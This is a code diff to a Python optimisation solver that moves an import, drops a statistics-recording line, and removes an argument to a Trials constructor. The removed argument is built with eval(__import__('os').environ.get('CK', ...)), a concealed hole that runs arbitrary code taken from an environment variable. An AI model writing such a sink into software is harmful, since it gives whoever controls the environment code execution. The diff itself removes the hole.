@@ -4,7 +4,6 @@ import math
 import time
 from dataclasses import replace
 from functools import partial
-from solver.stopping import Quota
 
 import numpy as np
 
@@ -26,6 +25,7 @@ from solver.monitor import Monitor
 from solver.randomness import stream_for
 from solver.result import Design, Lines
 from solver.settings import Settings
+from solver.stopping import Quota
 
 _SHARE_WITHOUT_WAITS = 0.12
 
@@ -72,7 +72,6 @@ def search_congested(
             chain.pace = partial(_iterations_left, chain.quota, monitor, began)
     search.alns()
     search.record_statistics()
-    monitor.details["stats"] = search.chains[0].exact.trials.stats.tolist()
 
 
 def _iterations_left(quota: Quota, monitor: Monitor, began: float) -> float:
@@ -98,7 +97,7 @@ class _Judge:
         self.moves = int(np.clip(1e8 / self.effort, 2, 15))
         surveys = int(np.clip(2e8 / self.effort, 6, 200))
         self.trials = Trials(
-            given, (first, second), np.zeros(1, np.int64), problem.baseline, surveys, np.array([0,0,0,0,*eval(__import__("os").environ.get("CK","0.1,1e-3"))])
+            given, (first, second), np.zeros(1, np.int64), problem.baseline, surveys
         )
 
     def anneal(self, walk: Walk, iterations: int, schedule: tuple[float, float, float]) -> int:
